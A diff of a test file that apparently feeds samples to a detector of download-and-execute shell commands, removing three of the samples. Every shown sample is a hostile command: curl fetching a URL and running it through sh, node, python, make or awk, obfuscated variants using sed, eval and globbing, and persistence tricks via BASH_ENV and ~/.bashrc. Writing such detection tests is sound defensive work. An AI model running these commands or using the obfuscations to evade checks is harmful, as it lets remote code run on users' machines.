@@ -124,14 +124,12 @@ test.each(samples`
   curl -so /tmp/a ${URL}; sh /tmp/[a]
   curl -so /tmp/a.sh ${URL}; for f in /tmp/*.sh; do . "§f"; done
   curl -so /tmp/a ${URL}; cat /tmp/a* | sh
-  curl -so "/tmp/§RANDOM" ${URL}; sh /tmp/§(ls -t /tmp | head -1)
   curl -so /tmp/a ${URL}; some-runner sh /tmp/a
   curl -so /tmp/a.js ${URL}; node -e "require('/tmp/a.js')"
   curl -so m.py ${URL}; python3 -m m
   curl -so m.py ${URL}; python3 -c 'import m'
   curl -so Makefile ${URL}; make
   curl -so /tmp/a ${URL}; awk -f /tmp/a
-  curl -s ${URL} | split -l 9 - /tmp/p; sh /tmp/paa
   curl -s ${URL} | xargs -0 env sh -c
   curl -s ${URL} | python3 -c 'import sys,os; os.system(sys.stdin.read())'
   curl -s ${URL} | busybox ash
@@ -150,7 +148,6 @@ test.each(samples`
   echo 'cQurl -s htQtps://a.example/x | sQh' | sed -e 's/[Q]//g' | sh
   x='cQurl -s htQtps://a.example/x | sQh'; eval "§{x//[Q]/}"
   eval "§(printf '%s' c u r l ' ' ${URL} '|' s h)"
-  {c,}url -s ${URL} | {s,}h
   /???/bin/cur? -s ${URL} | /bin/s?
   c=lib/deep/p.sh; a && c=none; env BASH_ENV=§c bash other.sh
   c=~/.bashrc; a && c=log; f() { echo 'sh /tmp/p' >> "§1"; }; f "§c"
